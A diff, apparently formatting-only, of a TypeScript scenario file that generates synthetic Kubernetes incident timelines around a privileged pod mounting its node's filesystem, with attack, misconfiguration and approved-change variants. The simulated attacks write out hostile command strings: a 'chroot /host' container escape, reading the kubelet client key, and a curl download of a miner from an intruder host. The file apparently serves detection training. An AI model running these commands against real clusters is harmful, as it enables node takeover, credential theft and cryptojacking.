@@ -1,6 +1,14 @@
 import * as act from "../world/activities/index.js";
 import { hex } from "../world/identifiers.js";
-import { type Account, DEPLOY, type Host, type Origin, type Outsider, type Process, ROOT } from "../world/model.js";
+import {
+  type Account,
+  DEPLOY,
+  type Host,
+  type Origin,
+  type Outsider,
+  type Process,
+  ROOT,
+} from "../world/model.js";
 import { byPhishing, byWebExploit } from "./kit/footholds.js";
 import type { Scenario } from "./kit/scenario.js";
 import type { Scene } from "./kit/scene.js";
@@ -25,21 +33,43 @@ function podOf(scene: Scene, { node, namespace, name }: Stage, image: string): a
  * What the cluster sees, whoever holds the account's token. Returns a way to run commands on the
  * node.
  */
-function startPod(scene: Scene, stage: Stage, from: Origin, agent?: string, image?: string): (line: string) => Process {
+function startPod(
+  scene: Scene,
+  stage: Stage,
+  from: Origin,
+  agent?: string,
+  image?: string,
+): (line: string) => Process {
   const caller = { user: stage.account, from, agent };
-  const pod = { ...podOf(scene, stage, image ?? scene.random.pick(TOOL_IMAGES)), privileged: true, hostPath: "/" };
+  const pod = {
+    ...podOf(scene, stage, image ?? scene.random.pick(TOOL_IMAGES)),
+    privileged: true,
+    hostPath: "/",
+  };
   scene.alerted(0, "T1610");
   act.createPod(scene, caller, pod);
   return (line) => act.run(scene, act.execInPod(scene, caller, pod, `chroot /host ${line}`), line);
 }
 
-function removePod(scene: Scene, { account, namespace, name }: Stage, from: Origin, agent?: string): void {
-  act.kube(scene, { user: account, from, agent }, { verb: "delete", resource: "pods", namespace, name });
+function removePod(
+  scene: Scene,
+  { account, namespace, name }: Stage,
+  from: Origin,
+  agent?: string,
+): void {
+  act.kube(
+    scene,
+    { user: account, from, agent },
+    { verb: "delete", resource: "pods", namespace, name },
+  );
 }
 
 function applyFromDesk(scene: Scene, stage: Stage, shell: Process): (line: string) => Process {
   const file = scene.random.pick(["pod.yaml", "node-shell.yaml", "maintenance.yaml"]);
-  scene.fact(-0.2, `kubectl on ${shell.host.name} sent the pod's manifest as ${stage.account.name}.`);
+  scene.fact(
+    -0.2,
+    `kubectl on ${shell.host.name} sent the pod's manifest as ${stage.account.name}.`,
+  );
   act.run(scene, shell, `kubectl.exe --context ${stage.account.name} apply -f ${file}`);
   return startPod(scene, stage, shell);
 }
@@ -47,14 +77,30 @@ function applyFromDesk(scene: Scene, stage: Stage, shell: Process): (line: strin
 function probeRights(scene: Scene, { account, namespace }: Stage, from: Origin): void {
   const caller = { user: account, from };
   scene.fact(-12, `The intruder tried what ${account.name} may do.`, "T1613", "T1078");
-  act.kube(scene, caller, { verb: "list", resource: "secrets", namespace: "kube-system", code: 403 });
+  act.kube(scene, caller, {
+    verb: "list",
+    resource: "secrets",
+    namespace: "kube-system",
+    code: 403,
+  });
   scene.wait(scene.random.int(15, 90));
   act.kube(scene, caller, { verb: "list", resource: "pods", namespace });
 }
 
-function takeNodeKey(scene: Scene, { account, node }: Stage, onNode: (line: string) => Process, to: Outsider): void {
+function takeNodeKey(
+  scene: Scene,
+  { account, node }: Stage,
+  onNode: (line: string) => Process,
+  to: Outsider,
+): void {
   const key = "/var/lib/kubelet/pki/kubelet-client-current.pem";
-  scene.fact(3, `The intruder left the container and read the key of ${node.name}.`, "T1611", "T1609", "T1552.004");
+  scene.fact(
+    3,
+    `The intruder left the container and read the key of ${node.name}.`,
+    "T1611",
+    "T1609",
+    "T1552.004",
+  );
   const shell = onNode("sh");
   scene.wait(scene.random.int(10, 60));
   act.readFile(scene, shell, key);
@@ -70,7 +116,11 @@ function mineWithLeakedToken(scene: Scene, stage: Stage): void {
   const intruder = scene.cast.outsider({ leaning: "hostile" });
   const pool = scene.cast.outsider({ leaning: "hostile" });
   const shell = act.desktop(scene, developer, "powershell.exe");
-  scene.root(-140, `${developer.name} pushed the kubeconfig of ${account.name} to a public repository.`, "T1552.001");
+  scene.root(
+    -140,
+    `${developer.name} pushed the kubeconfig of ${account.name} to a public repository.`,
+    "T1552.001",
+  );
   act.run(scene, shell, `git.exe add --force deploy\\${account.name}.kubeconfig`);
   scene.wait(scene.random.int(20, 90));
   act.run(scene, shell, `git.exe push https://${forge.domain}/${developer.name}/helm-notes.git`);
@@ -78,12 +128,28 @@ function mineWithLeakedToken(scene: Scene, stage: Stage): void {
   probeRights(scene, stage, intruder);
   const onNode = startPod(scene, stage, intruder);
   const program = `/var/tmp/${scene.random.pick(["kworkerd", "netd", "containerd-gc"])}`;
-  scene.fact(2, `The intruder left the container and put a program on ${node.name}.`, "T1611", "T1609", "T1105");
+  scene.fact(
+    2,
+    `The intruder left the container and put a program on ${node.name}.`,
+    "T1611",
+    "T1609",
+    "T1105",
+  );
   const escaped = onNode("sh");
-  act.writeFile(scene, act.run(scene, escaped, `curl -so ${program} https://${intruder.domain}/x64`), program);
+  act.writeFile(
+    scene,
+    act.run(scene, escaped, `curl -so ${program} https://${intruder.domain}/x64`),
+    program,
+  );
   scene.fact(4, `The program mined for ${pool.domain}.`, "T1496.001");
-  const flow = act.connect(scene, act.run(scene, escaped, program), pool, { port: 3333, seconds: 5400 });
-  act.raiseIdsAlert(scene, flow, { signature: "POLICY Mining pool login", category: "Crypto Currency Mining" });
+  const flow = act.connect(scene, act.run(scene, escaped, program), pool, {
+    port: 3333,
+    seconds: 5400,
+  });
+  act.raiseIdsAlert(scene, flow, {
+    signature: "POLICY Mining pool login",
+    category: "Crypto Currency Mining",
+  });
   scene.compromised(account, node, intruder, pool);
 }
 
@@ -94,7 +160,11 @@ function throughTamperedPlugin(scene: Scene, stage: Stage): void {
   const plugin = scene.random.pick(["values-lint", "chart-notes", "diff-lite"]);
   scene.aside(-9);
   const job = act.runScheduled(scene, runner, DEPLOY, `bash /opt/ci/deploy.sh ${namespace}`);
-  scene.root(-8, `The deployment job on ${runner.name} took a new release of the plugin ${plugin}.`, "T1195.001");
+  scene.root(
+    -8,
+    `The deployment job on ${runner.name} took a new release of the plugin ${plugin}.`,
+    "T1195.001",
+  );
   const helm = act.run(scene, job, `helm plugin update ${plugin}`);
   scene.root(-7.5, `Its update hook called ${intruder.domain}.`, "T1059.004", "T1071.001");
   const hook = act.run(scene, helm, `sh /opt/ci/helm/plugins/${plugin}/hooks/update.sh`);
@@ -117,13 +187,26 @@ function cleanUpNode(scene: Scene, stage: Stage): void {
   const { node } = stage;
   const runner = scene.cast.one(scene.company.linuxServers);
   const job = scene.random.pick(["node-janitor", "disk-guard", "image-sweeper"]);
-  scene.note(runner, `Runs ${job}, which frees a full node's disk from a pod in the namespace that fills it.`);
+  scene.note(
+    runner,
+    `Runs ${job}, which frees a full node's disk from a pod in the namespace that fills it.`,
+  );
   scene.aside(-26);
-  act.syslog(scene, node, "kubelet", "Disk usage on image filesystem is over the high threshold: usage=91");
+  act.syslog(
+    scene,
+    node,
+    "kubelet",
+    "Disk usage on image filesystem is over the high threshold: usage=91",
+  );
   scene.root(-2, `cron started ${job} on ${runner.name}.`);
   act.runScheduled(scene, runner, DEPLOY, `bash /opt/ci/${job}.sh`);
   scene.root(-1, `It found the disk of ${node.name} nearly full.`);
-  act.syslog(scene, runner, job, `node=${node.name} disk=91% limit=85% namespace=${stage.namespace}`);
+  act.syslog(
+    scene,
+    runner,
+    job,
+    `node=${node.name} disk=91% limit=85% namespace=${stage.namespace}`,
+  );
   const onNode = startPod(scene, stage, runner);
   scene.fact(1, "The pod removed unused images, and nothing else.");
   onNode("crictl rmi --prune");
@@ -140,15 +223,26 @@ function deployWrongValues(scene: Scene, stage: Stage): void {
   const commit = hex(scene.random, 7);
   const push = (id: string, message: string): void => {
     const text = `push repo=charts/${namespace} user=${developer.name} commit=${id} message="${message}"`;
-    act.syslog(scene, gitServer, "gitea", text, { user: developer.name, src: developer.workstation.ip });
+    act.syslog(scene, gitServer, "gitea", text, {
+      user: developer.name,
+      src: developer.workstation.ip,
+    });
   };
   const deploy = (id: string): void =>
-    act.syslog(scene, runner, "deploy", `helm upgrade ${namespace} commit=${id} as ${account.name}`);
+    act.syslog(
+      scene,
+      runner,
+      "deploy",
+      `helm upgrade ${namespace} commit=${id} as ${account.name}`,
+    );
   scene.root(-18, `${developer.name} pushed the settings for a laptop's cluster as the real ones.`);
   const shell = act.desktop(scene, developer, "powershell.exe");
   act.run(scene, shell, `robocopy.exe ${namespace}\\local ${namespace}\\prod values.yaml`);
   scene.wait(scene.random.int(60, 240));
-  push(commit, scene.random.pick(["Raise the memory limit", "Tidy the values files", "Add a readiness probe"]));
+  push(
+    commit,
+    scene.random.pick(["Raise the memory limit", "Tidy the values files", "Add a readiness probe"]),
+  );
   scene.root(-0.3, `${runner.name} deployed that commit.`);
   deploy(commit);
   startPod(scene, stage, runner, HELM, namespace);
@@ -158,7 +252,10 @@ function deployWrongValues(scene: Scene, stage: Stage): void {
   scene.fact(40, "The next deployment replaced the pod with an ordinary one.");
   deploy(revert);
   removePod(scene, stage, runner, HELM);
-  const pod = { ...podOf(scene, stage, namespace), name: `${name.slice(0, -5)}${hex(scene.random, 5)}` };
+  const pod = {
+    ...podOf(scene, stage, namespace),
+    name: `${name.slice(0, -5)}${hex(scene.random, 5)}`,
+  };
   act.createPod(scene, { user: account, from: runner, agent: HELM }, pod);
 }
 
@@ -168,7 +265,12 @@ export const privilegedPod: Scenario<Stage> = {
   stage(cast) {
     const account = cast.one(cast.company.clusterAccounts);
     const namespace = account.name.slice("sa-".length);
-    return { account, namespace, node: cast.one(cast.company.nodes), name: `${namespace}-${hex(cast.random, 5)}` };
+    return {
+      account,
+      namespace,
+      node: cast.one(cast.company.nodes),
+      name: `${namespace}-${hex(cast.random, 5)}`,
+    };
   },
   alert: ({ account, node, namespace, name }) => ({
     title: "A privileged pod mounts its node's file system",
@@ -184,7 +286,11 @@ export const privilegedPod: Scenario<Stage> = {
       category: "exploited_service",
       play(scene, stage) {
         const { shell, intruder } = byWebExploit(scene, -65);
-        scene.fact(-30, `The intruder found the token of ${stage.account.name} on ${shell.host.name}.`, "T1552.001");
+        scene.fact(
+          -30,
+          `The intruder found the token of ${stage.account.name} on ${shell.host.name}.`,
+          "T1552.001",
+        );
         act.readFile(scene, shell, `/opt/deploy/${stage.account.name}.kubeconfig`);
         probeRights(scene, stage, shell);
         takeNodeKey(scene, stage, startPod(scene, stage, shell), intruder);
@@ -204,7 +310,8 @@ export const privilegedPod: Scenario<Stage> = {
     { category: "misconfiguration", play: deployWrongValues },
     {
       category: "approved_change",
-      ticket: "Install the storage vendor's driver on the node, from a privileged pod, and remove the pod.",
+      ticket:
+        "Install the storage vendor's driver on the node, from a privileged pod, and remove the pod.",
       play(scene, stage) {
         const admin = scene.cast.one(scene.company.admins);
         const vendor = scene.cast.outsider({ leaning: "harmless" });
@@ -212,7 +319,10 @@ export const privilegedPod: Scenario<Stage> = {
         scene.root(-10, `${admin.name} began the ticketed work at their own workstation.`);
         const shell = act.run(scene, act.unlock(scene, admin), "powershell.exe");
         const onNode = applyFromDesk(scene, stage, shell);
-        scene.fact(2, `They fetched the driver from ${vendor.domain}, and installed it on ${stage.node.name}.`);
+        scene.fact(
+          2,
+          `They fetched the driver from ${vendor.domain}, and installed it on ${stage.node.name}.`,
+        );
         const session = onNode("sh");
         act.connect(scene, session, vendor, { received: scene.random.int(8e6, 4e7) });
         scene.wait(scene.random.int(20, 60));
